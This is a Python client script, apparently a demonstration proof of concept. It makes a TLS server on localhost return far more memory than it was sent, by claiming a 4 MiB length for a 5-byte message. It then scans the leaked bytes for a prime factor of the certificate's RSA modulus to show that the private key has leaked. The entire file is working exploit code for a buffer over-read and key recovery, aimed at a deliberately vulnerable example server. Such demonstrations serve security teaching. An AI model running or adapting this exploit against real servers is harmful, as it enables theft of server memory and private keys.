# SPDX-License-Identifier: Apache-2.0
"""client.py CERTIFICATE PORT: has the example server over-read, and looks for its RSA key."""

import socket
import ssl
import subprocess
import sys

LENGTH = 4 << 20


def modulus_of(certificate: str) -> int:
    command = ["openssl", "x509", "-in", certificate, "-noout", "-modulus"]
    return int(subprocess.check_output(command, text=True).partition("=")[2], 16)


def echo(certificate: str, port: int) -> bytes:
    context = ssl.create_default_context(cafile=certificate)
    plain = socket.create_connection(("127.0.0.1", port))
    with context.wrap_socket(plain, server_hostname="localhost") as connection:
        connection.sendall(f"{LENGTH} hello".encode())
        return connection.makefile("rb").read(LENGTH)


def holds_a_factor(memory: bytes, modulus: int) -> bool:
    """libcrypto keeps each prime as an aligned array of words, the lowest first."""
    size = modulus.bit_length() // 16
    for start in range(-len(str(LENGTH)) % 8, len(memory) - size, 8):
        odd_and_full = memory[start] & 1 and memory[start + size - 1] & 0x80
        if odd_and_full and modulus % int.from_bytes(memory[start : start + size], "little") == 0:
            return True
    return False


if __name__ == "__main__":
    leak = echo(sys.argv[1], int(sys.argv[2]))
    print(f"sent 5 bytes, and got {len(leak)} bytes of the server's memory back")
    if holds_a_factor(leak, modulus_of(sys.argv[1])):
        print("they hold a prime of the certificate's modulus: the private key has leaked")
    else:
        print("they hold no prime of the certificate's modulus")
